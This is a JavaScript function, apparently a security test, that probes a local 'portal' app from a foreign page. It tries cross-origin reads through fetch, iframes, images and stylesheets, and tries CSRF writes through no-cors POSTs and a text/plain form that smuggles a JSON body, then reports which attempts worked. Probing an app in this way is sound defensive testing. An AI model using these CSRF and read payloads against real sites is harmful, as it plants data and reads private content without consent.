/* global document */
// Tries to read and to change the vault from the open page, and names the reads that worked.
async (portal, picture) => {
  const add = (tag, properties) => document.body.appendChild(Object.assign(document.createElement(tag), properties));
  const loads = (element) => new Promise((resolve) => Object.assign(element, { onload: () => resolve(true), onerror: () => resolve(false) }));
  const reads = async (path, options) => (await (await fetch(portal + path, options)).text()).includes("Wren");
  const plant = (path, content) => fetch(portal + path, { method: "POST", mode: "no-cors", body: JSON.stringify({ content }) }).then(() => false);
  const attempts = {
    page: () => reads("/facts"),
    api: () => reads("/api/v1/getContext", { method: "POST" }),
    picture: () => loads(add("img", { src: portal + picture })),
    style: () => loads(add("link", { rel: "stylesheet", href: portal + "/static/base.css" })),
    frame: async () => {
      const frame = add("iframe", { src: portal + "/facts" });
      await loads(frame);
      return frame.contentDocument.body.textContent.includes("Wren");
    },
    fetch: () => plant("/do/createTask", "planted by fetch"),
    rest: () => plant("/api/v1/createTask", "planted through the API"),
    form: async () => {
      const target = add("iframe", { name: "target" });
      const form = add("form", { method: "post", enctype: "text/plain", action: portal + "/do/createTask", target: "target" });
      form.append(Object.assign(document.createElement("input"), { name: '{"content":"planted by form', value: '"}' }));
      form.submit();
      await Promise.race([loads(target), new Promise((resolve) => setTimeout(resolve, 2000))]);
      return false;
    },
  };
  const worked = [];
  for (const [name, attempt] of Object.entries(attempts)) {
    if (await attempt().catch(() => false)) worked.push(name);
  }
  return worked;
};
